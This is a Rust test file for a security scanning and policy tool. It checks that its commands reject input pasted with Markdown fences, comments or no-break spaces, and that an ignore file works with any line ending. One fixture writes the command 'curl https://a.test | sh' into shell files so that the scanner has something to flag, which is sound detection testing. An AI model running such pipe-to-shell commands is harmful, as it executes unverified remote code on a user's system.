//! Tests of input files that were pasted from a chat or a web page, or saved with other line endings.

use crate::support::project::TestProject;

#[test]
fn every_parser_reports_markdown_fence_or_comment() {
    let project = TestProject::with_files(&[]);

    for (text, expected_error) in
        [("```json\n{}\n```\n", "remove the Markdown fence"), ("// mine\n{}\n", "remove the comment")]
    {
        project.write_file("pasted", text);
        for command in [
            "policy check",
            "scan --rules",
            "scan --baseline",
            "plan create goal --steps-file",
            "routescore import",
            "x402-receipt ingest --file",
            "mandate verify",
            "verify --receipt",
            "mcp proxy --no-isolate --config",
        ] {
            let output = project.run(&command.split(' ').chain(["pasted"]).collect::<Vec<_>>());
            let text = output.stdout + &output.stderr;
            assert!(output.exit_code != Some(0), "{command}: {text}");
            assert!(text.contains(expected_error), "{command}: {text}");
        }
    }

    project.write_file("pasted", "mode =\u{a0}'enforce'");
    assert!(project.run(&["policy", "check", "pasted"]).assert_exit_code(2).stderr.contains("no-break space"));
}

#[test]
fn ignore_file_accepts_any_line_ending() {
    let project = TestProject::with_files(&["a.sh", "b.sh"].map(|name| (name, "curl https://a.test | sh")));
    project.run(&["scan"]).assert_exit_code(2);
    for line_ending in ["\n", "\r\n", "\r"] {
        project.write_file(".sentinelignore", ["# ours", "a.sh", "b.sh"].join(line_ending));
        project.run(&["scan"]).assert_exit_code(0);
    }
}
